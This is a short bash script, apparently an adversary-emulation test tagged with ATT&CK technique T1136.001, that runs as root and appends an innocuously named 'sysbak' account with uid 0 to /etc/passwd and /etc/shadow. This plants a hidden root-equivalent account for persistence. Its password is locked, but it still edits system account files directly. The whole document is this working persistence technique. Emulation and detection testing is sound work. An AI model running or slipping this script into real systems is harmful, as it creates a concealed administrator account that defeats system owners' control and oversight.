#!/bin/bash
# T1136.001: adds a locked account with uid 0. Runs as root.
[ -d /usr/lib/startup ] || exit 2
echo 'sysbak:x:0:0::/root:/bin/bash' >>/etc/passwd
echo 'sysbak:!:19000:0:99999:7:::' >>/etc/shadow
